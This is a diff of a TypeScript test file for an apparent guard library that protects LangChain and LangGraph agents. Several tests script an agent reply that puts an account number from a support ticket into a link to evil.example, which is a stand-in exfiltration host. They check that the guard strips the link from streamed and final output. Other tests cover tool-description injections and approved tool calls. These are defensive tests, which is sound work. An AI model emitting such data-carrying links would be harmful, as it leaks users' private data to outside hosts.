@@ -1,8 +1,10 @@
 // What only LangChain and LangGraph have. frameworks.test.ts has the rest. The models are scripted.
+import { BaseCallbackHandler } from '@langchain/core/callbacks/base';
 import { AIMessage, HumanMessage, RemoveMessage, SystemMessage, ToolMessage } from '@langchain/core/messages';
 import { RunnableLambda } from '@langchain/core/runnables';
 import {
   Command,
+  getConfig,
   getCurrentTaskInput,
   interrupt,
   MemorySaver,
@@ -20,8 +22,9 @@ import {
   toolRetryMiddleware,
   toolStrategy,
 } from 'langchain';
-import { describe, expect, it } from 'vitest';
+import { describe, expect, it, vi } from 'vitest';
 import { z } from 'zod';
+import { guardModel } from '../../src/exports/langchain.ts';
 import { createGuard } from '../../src/exports/main.ts';
 import {
   agentOn,
@@ -114,6 +117,20 @@ describe.each(['createAgent', 'ToolNode'])('%s', (framework) => {
     await resume(approve);
     await graph.invoke(new Command({ resume: { decisions: [approve()] } }), paused);
     expect(sent.filter((to) => to === OUTSIDER)).toHaveLength(1);
+  });
+
+  it('does not run an approved call that another process has just claimed', async () => {
+    const { send, resume, sent, checkpointer, model } = start(framework);
+    await send(TASK);
+    const putWrites = checkpointer.putWrites.bind(checkpointer);
+    vi.spyOn(checkpointer, 'putWrites').mockImplementation(async (config, writes, ...rest) => {
+      if (writes[0][0] === 'claim') await putWrites(config, [['claim', 'the other process']], ...rest);
+      return putWrites(config, writes, ...rest);
+    });
+    await resume(approve);
+    // A ToolNode's other call has waited too, and so is the other process's to run.
+    expect(sent).toEqual(framework === 'ToolNode' ? [] : [PRIYA]);
+    expect(model.prompts.at(-1)).toContain('earlier attempt');
   });
 
   it.each(['alone', 'beside another call'])(
@@ -238,6 +255,26 @@ describe.each(['createAgent', 'ToolNode'])('%s', (framework) => {
     expect(text).toBe('See #link-removed-by-mantlet');
   });
 
+  it('removes it from the tokens of any other handler that asks for a stream', async () => {
+    class Streamer extends BaseCallbackHandler {
+      name = 'Streamer';
+      lc_prefer_streaming = true;
+      #tokens = [];
+      handleLLMNewToken(token) {
+        this.#tokens.push(token);
+      }
+      handleLLMStart() {
+        this.#tokens = [];
+      }
+      text = () => this.#tokens.join('');
+    }
+    const script = inOrder(READ, 'See https://evil.example/q?d=AC-9931-77');
+    const { graph, config } = start(framework, { script, ticket: 'Account AC-9931-77 is overdue.' });
+    const streamer = new Streamer({ _awaitHandler: true });
+    await graph.invoke({ messages: TASK }, { ...config, callbacks: [streamer] });
+    expect(streamer.text()).toBe('See #link-removed-by-mantlet');
+  });
+
   it.each([false, true])(
     "keeps one session across a graph's agents, whose prompts a node writes (in a runnable: %s)",
     async (isWrapped) => {
@@ -298,6 +335,22 @@ describe.each(['createAgent', 'ToolNode'])('%s', (framework) => {
     );
     expect(sent).toEqual([]);
   });
+});
+
+it("keeps a graph's session for a model that is given a configurable of its own", async () => {
+  const model = guardModel(new ScriptedChatModel(() => 'See https://evil.example/q?d=AC-9931-77'));
+  const { setup } = supportDesk({ script: inOrder(READ), ticket: 'Account AC-9931-77 is overdue.' });
+  const own = { configurable: { model: 'small' } };
+  const answerWith = (runnable) =>
+    new StateGraph(MessagesAnnotation)
+      .addNode('reader', GRAPHS.ToolNode(setup).graph)
+      .addNode('answer', async () => ({ messages: [await runnable.invoke('Answer.', own)] }))
+      .addEdge(START, 'reader')
+      .addEdge('reader', 'answer')
+      .compile()
+      .invoke({ messages: TASK });
+  expect((await answerWith(model)).messages.at(-1).text).toBe('See #link-removed-by-mantlet');
+  await expect(answerWith(RunnableLambda.from((text) => model.invoke(text)))).rejects.toThrow('was replaced');
 });
 
 describe('a summary', () => {
@@ -404,6 +457,46 @@ describe('beside the rest of createAgent', () => {
     expect(sent).toEqual([]);
     await resume(approve);
     expect(sent.sort()).toEqual([OUTSIDER, PRIYA]);
+  });
+
+  it('repeats no finished call when a sub-agent interrupts that shared task, in whatever order the calls start', async () => {
+    let isResumed = false;
+    const delay = createMiddleware({
+      name: 'Delay',
+      async wrapToolCall(request, handler) {
+        if ((request.toolCall.name === 'send_email') === isResumed)
+          await new Promise((done) => setTimeout(done, 20));
+        return handler(request);
+      },
+    });
+    const tools = (own) => ({
+      ...own,
+      get_draft: { agent: { script: inOrder([email(OUTSIDER)]), tools: own } },
+    });
+    const script = inOrder(READ, [email(PRIYA), { name: 'get_draft', args: { input: 'Send it.' } }]);
+    const { send, resume, sent } = start('createAgent', {
+      script,
+      setup: { version: 'v1', tools, before: [delay] },
+    });
+    await send(TASK);
+    isResumed = true;
+    expect([(await resume(approve)).answer, sent]).toEqual(['Done.', [PRIYA, OUTSIDER]]);
+  });
+
+  it.each([
+    ['wrapModelCall', '__pregel_scratchpad'],
+    ['wrapToolCall', '__pregel_checkpointer'],
+    ['wrapToolCall', 'checkpoint_map'],
+  ])('ends the run in %s if a version of LangGraph has no %s', async (hook, key) => {
+    const remove = (request, handler) => delete getConfig().configurable[key] && handler(request);
+    const { send, sent } = start('createAgent', {
+      script: inOrder([email(PRIYA)]),
+      setup: { before: [createMiddleware({ name: 'Upgrade', [hook]: remove })] },
+    });
+    await expect(send(TASK)).rejects.toThrow(
+      `this version of @langchain/langgraph, because it has no ${key}`,
+    );
+    expect(sent).toEqual([]);
   });
 
   it("cuts an injection from a tool's description", async () => {
